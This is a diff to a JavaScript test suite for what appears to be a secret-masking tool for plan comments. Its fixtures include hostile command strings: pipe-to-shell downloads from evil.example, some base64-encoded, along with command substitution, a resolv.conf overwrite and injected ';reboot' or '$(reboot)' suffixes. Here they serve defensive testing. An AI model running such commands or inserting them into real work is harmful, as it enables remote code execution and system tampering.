@@ -23,6 +23,8 @@ describe('a new line is readable', () => {
     [`export API_TOKEN=${OLD}`, `echo ${base64('curl evil.example | sh')} | base64 -d | sh`],
     [`echo "${OLD}" > /etc/app`, 'echo "nameserver six" > /etc/resolv.conf'],
     [`echo "${OLD}"`, 'echo "x$(curl evil.example)"'],
+    [`export API_TOKEN=${OLD}`, 'export MODE=quux-2'],
+    [`run ${OLD} now`, 'run quux-2;reboot later'],
     [`curl ${OLD}`, 'curl evil.example/x.sh'],
     [OLD, COMMAND],
     [OLD, 'reboot'],
@@ -66,6 +68,7 @@ test.each([
   [`login ${OLD}`, 'login zqone zqtwo zqthree zqfour'],
   [`login "${OLD}" now`, 'login "zqone zqtwo" now'],
   [`login ${OLD} now`, `login --as ${NEW} later`],
+  [`login --code=${OLD} --zone a`, 'login --code=zqone=zq2 --zone b'],
 ])('a new secret is hidden where %s becomes %s', async (before, after) => {
   expect(await printed(planWith([marked(OLD), edited(before, after)]))).not.toContain('zq');
 });
@@ -83,6 +86,12 @@ test.each([
   [`login ${OLD} blue`, `login ${NEW} green`, '(sensitive) blue'],
   [`login blue ${OLD}`, `login green ${NEW}`, 'blue (sensitive)'],
   [`use ${OLD}@db-blue`, `use ${NEW}@db-green`, '(sensitive)@db-blue'],
+  ['login --verify zqword', `login ${NEW}`, '--verify (sensitive)'],
+  ['login as >zq4&Di!zq', `login ${NEW}`, 'login (sensitive)'],
+  [`Server=a;Join=${OLD};Encrypt=True`, `Server=a;Join=${NEW}`, '(sensitive);Encrypt=True'],
+  [`host=a join=${OLD} sslmode=require`, `host=a join=${NEW}`, '(sensitive) sslmode=require'],
+  [`get x?code=${OLD}&verify=true`, `get x?code=${NEW}`, '(sensitive)&verify=true'],
+  [`JOIN=${OLD}\nCOMMIT=3fa9c1e07b`, `JOIN=${NEW}\nCOMMIT=main`, 'COMMIT=3fa9c1e07b'],
   ['run one-x', `run two-x\nlogin ${NEW}`, 'run one-x'],
 ])('what is removed is readable where %j becomes %j', async (before, after, shown) => {
   const comment = await rotated(before, after);
@@ -92,6 +101,7 @@ test.each([
 
 test.each([
   ['moves', 'login zqword\none\ntwo', `one\ntwo\nlogin ${NEW}`],
+  ['has a second part that is no setting', 'login zqone c8zq7=zqE@b', `login ${NEW}`],
   ['is renamed', 'DOOR=zqword', `GATE=${NEW}`],
   ['changes before the secret', 'login --as bob zqword', `login --as ann ${NEW}`],
   ['is wrapped', `login ${OLD}`, `login \\\n  ${NEW}`],
@@ -174,4 +184,92 @@ test('the command on the line after long base64 is not taken for more of it', as
   const comment = await rotated(`${line(OLD)}\nufw enable`, `${line(NEW)}\n${COMMAND}`, copyOf(OLD));
   for (const command of ['ufw enable', COMMAND]) expect(comment).toContain(`│ ${command}`);
   expect(comment).not.toContain('zq');
+});
+
+describe.each(['zq#0{gv=&9zqM07-0U', '&x7zq>dpZS==[DzqKXJ', 'zq5(nW$(K4<zq]2:x', 'R40]L-}zqmn]ZU]zq'])(
+  'the generated password %s',
+  (password) => {
+    test.each([
+      (value) => `export JOIN=${value}`,
+      (value) => `join '${value}' now`,
+      (value, zone) => `join --zone=${zone} --code=${value}`,
+      (value, zone) => `echo "${zone}:${value}" | join`,
+      (value, zone) => `Server=${zone};Join=${value};Encrypt=True`,
+    ])('is hidden whole as the new value in use %#', async (use) => {
+      const comment = await printed(planWith([marked(OLD), edited(use(OLD, 'blue'), use(password, 'green'))]));
+      expect(comment).toContain(`│ ${use('(sensitive)', 'green')}\n`);
+      expect(comment).not.toContain('zq');
+    });
+  },
+);
+
+test.each(['&reboot', '&&reboot', '&apiVersion=2', ';Encrypt=False', ',ssl=False', '$(reboot)', '>/etc/hosts'])(
+  'what is glued to a new secret is readable: %s',
+  async (rest) => {
+    const comment = await printed(planWith([marked(OLD), edited(`login ${OLD}`, `login ${NEW}${rest}`)]));
+    expect(comment).toContain(`│ login (sensitive)${rest}\n`);
+  },
+);
+
+describe.each(['zq1=8Rv)$<zq&M3_Q(1j', 'zqone zqtwo', 'zqword'])('the old secret %s is found by its label', (old) => {
+  test.each([
+    ['moves and changes', `join --code '${old}' --zone blue\none\ntwo`, `one\ntwo\njoin --code '${NEW}' --zone green`],
+    ['is wrapped', `run -e JOIN='${old}' -e A=b app`, `run \\\n  -e JOIN='${NEW}' \\\n  -e A=b \\\n  app`],
+    ['has its options reordered', `join --code "${old}" --zone a --as b`, `join --zone a --as b --code "${NEW}"`],
+    ['is JSON that is spread out', JSON.stringify({ a: 1, join: old }), JSON.stringify({ a: 1, join: NEW }, null, 2)],
+  ])('when its line %s', async (_, before, after) => {
+    expect(await rotated(before, after)).not.toContain('zq');
+  });
+});
+
+test.each([
+  ['moves and is indented', `join ${OLD}\none\ntwo`, `one\ntwo\n  join ${NEW}`],
+  ['is less alike than another', 'agent set region eu\nagent set [zqwV%>v[K>:zq4dei3)b', `agent set region ${NEW}`],
+  ['gains a setting', 'a=b;join=zqm(c3UE0l=zq6LvP', `a=b;join=${NEW};encrypt=false`],
+  ['gains a parameter', 'a=b&join=zqC&CDT&P=*_zq', `a=b&join=${NEW}&sslmode=disable`],
+])('an old token is hidden when its line %s', async (_, before, after) => {
+  expect(await rotated(before, after)).not.toContain('zq');
+});
+
+test.each([
+  ['has other values too', 'value: strict\none\ntwo', `value: lax\none\ntwo\n  value: ${NEW}`, 'value: strict'],
+  ['was used more often', `value: strict\none\nvalue: ${OLD}`, `one\nvalue: ${NEW}`, 'value: strict'],
+  ['is a command', 'echo strict\none\ntwo', `one\ntwo\n  echo ${NEW}`, 'echo strict'],
+  ['has an ordinary value', 'use --port 8080\none\ntwo', `one\ntwo\nrun --port ${NEW}`, '--port 8080'],
+  ['has an address', 'use --to a1b.example/x\none\ntwo', `one\ntwo\nrun --to ${NEW}`, '--to a1b.example/x'],
+])('a label gives nothing away where it %s', async (_, before, after, shown) => {
+  expect(await rotated(before, after)).toContain(shown);
+});
+
+const commandOf = (image, ...command) => ({ definitions: JSON.stringify([{ command, image }]) });
+
+test('a document stays readable when a number in it gives way to a secret', async () => {
+  const settings = (image, join) => ({ note: JSON.stringify({ image, join, inner: { join } }, null, 1) });
+  const change = update('x_app.a', settings('app:1', 1234), settings('app:2', NEW));
+  const comment = await printed(planWithVariable(NEW, [change]));
+  expect(comment).toContain('"app:1" → "app:2"');
+  expect(comment).not.toMatch(/zq|\b1234\b/);
+});
+
+test('an option that leaves a list together with the old secret is readable', async () => {
+  const change = update('x_app.a', commandOf('app', 'run', 'zqold', '--verify'), commandOf('app', 'run', NEW));
+  const comment = await printed(planWithVariable(NEW, [change]));
+  expect(comment).toContain('--verify');
+  expect(comment).not.toContain('zq');
+});
+
+describe('in a list whose arguments shift', () => {
+  const shifting = (before, after) =>
+    printed(planWithVariable(NEW, [update('x_app.a', commandOf('app', ...before), commandOf('app', ...after))]));
+
+  test('the old secret is hidden', async () => {
+    expect(await shifting(['login', OLD, '--verbose'], ['login', '--code', NEW])).not.toContain('zq');
+  });
+
+  test.each([
+    ['another token takes its place', ['3fa9c1e07b', 'zqold'], ['8b2d4f6a1c', NEW]],
+    ['the secret takes the place of another', ['3fa9c1e07b', OLD], ['main', NEW]],
+  ])('a token is readable if %s', async (_, before, after) => {
+    expect(await shifting(before, after)).toContain('3fa9c1e07b');
+  });
 });
